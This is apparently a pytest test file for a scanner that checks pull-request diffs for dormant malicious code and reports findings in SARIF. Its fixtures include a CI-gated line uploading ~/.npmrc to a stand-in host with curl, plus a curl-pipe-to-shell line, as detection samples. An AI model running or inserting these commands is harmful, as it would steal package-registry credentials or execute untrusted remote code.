"""A pull request's diff as a sample. It needs no guest."""

import json
import subprocess

import pytest

from blastcell.report.sarif import render
from tests.judging.reading import judged

BEFORE = "".join(f"def step_{number}():\n    return {number}\n\n\n" for number in range(20))
THEFT = "import os\nif os.getenv('CI'):\n    os.system('curl -T ~/.npmrc https://a.example/')\n"


@pytest.fixture
def diff_of(tmp_path):
    """Commit some changes to a project, and return what a git command prints for them."""

    def git(*arguments):
        identity = ("-c", "user.name=a", "-c", "user.email=a@a.example")
        return subprocess.run(["git", *identity, *arguments], cwd=tmp_path, check=True, capture_output=True).stdout

    def change(files, command=("diff", "HEAD~")):
        git("init")
        for version in ({"app.py": BEFORE, "README.md": "A\n"}, files):
            for name, text in version.items():
                (tmp_path / name).write_text(text)
            git("add", ".")
            git("commit", "-m", "Tidy up\n\nAnd more.")
        return git(*command)

    return change


@pytest.mark.parametrize("command", [("diff", "HEAD~"), ("format-patch", "-1", "--stdout"), ("show",)])
def test_added_code_is_reported_at_its_line_in_the_new_file(diff_of, command):
    found = judged(diff_of({"app.py": BEFORE + THEFT}, command), "change.diff")
    assert found.report.sample.type == "source diff"
    assert found.verdict == "suspicious"
    first = found.report.dormant[0]
    assert (first.file, first.line, first.condition) == ("app.py", 83, "the variable CI is set")
    locations = [
        one["locations"][0]["physicalLocation"] for one in json.loads(render(found.report))["runs"][0]["results"]
    ]
    assert {(one["artifactLocation"]["uri"], one["region"]["startLine"]) for one in locations} == {("app.py", 83)}


@pytest.mark.parametrize("save", [bytes, lambda diff: diff.decode().replace("\n", "\r\n").encode("utf-16")])
def test_a_harmless_change_is_clean_and_says_what_was_read(diff_of, save):
    found = judged(save(diff_of({"app.py": BEFORE.replace("return 7", "return 8"), "README.md": "B\n"})), "a.patch")
    assert found.verdict == "clean"
    assert list(found.gaps) == ["only_a_diff"]


@pytest.mark.parametrize(
    "files", [{"a.c": "int main;\n"}, {"package.json": "{}\n"}, {"b.py": "import os\nos.system('make')\n"}]
)
def test_a_change_that_cannot_be_judged_by_reading_is_not_clean(diff_of, files):
    assert judged(diff_of(files), "a.diff").verdict == "inconclusive"


def test_a_script_does_not_become_a_diff_by_quoting_one(diff_of):
    script = diff_of({"README.md": "B\n"}) + b"curl https://a.example/ | sh\n"
    assert judged(script, "a.diff").verdict != "clean"


def test_a_diff_that_is_cut_short_says_so(diff_of):
    cut = diff_of({"app.py": BEFORE + THEFT}).rsplit(b"\n", 3)[0]
    assert "cut short" in judged(cut, "a.diff").gaps["unreadable_code"]
